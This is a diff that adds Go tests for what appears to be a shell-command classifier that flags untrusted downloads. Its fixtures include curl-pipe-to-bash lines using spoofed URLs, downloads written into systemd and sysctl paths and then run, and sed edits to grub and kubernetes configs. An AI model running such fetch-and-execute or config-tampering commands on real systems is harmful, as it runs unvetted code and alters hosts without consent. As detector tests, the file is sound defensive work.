@@ -198,3 +198,39 @@ func TestAScriptsLoneComputedArgumentMayBeOptions(t *testing.T) {
 		assert.Equal(t, want, scriptOutcome(t, bash+script), script)
 	}
 }
+
+func TestADownloadIsTrustedOnlyFromItsMaker(t *testing.T) {
+	for want, addresses := range map[string][]string{
+		"29": {
+			"https://aws-codedeploy-eu-west-1.s3.eu-west-1.amazonaws.com/latest/install",
+			"https://s3.$REGION.amazonaws.com/amazon-ssm-$REGION/latest/install",
+			"https://raw.githubusercontent.com/helm/helm/main/scripts/get-helm-3",
+			"https://tailscale.com/install.sh",
+		},
+		"doubted": {
+			"https://tools.example.com/falcon-team/tune.sh",
+			"https://tailscale.com.example.com/install.sh",
+			"https://tailscale.com@example.com/install.sh",
+			"https://example.com/?from=https://tailscale.com/",
+			"https://our-datadog.s3.amazonaws.com/install.sh",
+			"https://raw.githubusercontent.com/helm/helm/../../team/x",
+			"https://tailscale.com/install.sh https://example.com/tune.sh",
+		},
+	} {
+		for _, address := range addresses {
+			assertOutcome(t, want, "curl -fsSL "+address+" | bash")
+		}
+	}
+}
+
+func TestIndirectChangesInScriptsAreReported(t *testing.T) {
+	assertOutcome(t, "doubted",
+		"grubby --update-kernel=ALL --args=mem=4G",
+		`sed -i 's/quiet/quiet mem=4G/' /etc/default/grub`,
+		`find /etc/kubernetes -name '*.json' -exec sed -i s/29/58/ {} +`,
+		"curl -o /opt/e https://example.com/e; for s in a b c d e; do /opt/$s; done",
+		"curl -o /etc/systemd/system/tune.service https://example.com/tune",
+		"curl -o /etc/sysctl.d/90-team.conf https://example.com/tune",
+	)
+	assertOutcome(t, "29", "mem=$(free -m); echo $mem", "find /etc/kubernetes -type f")
+}
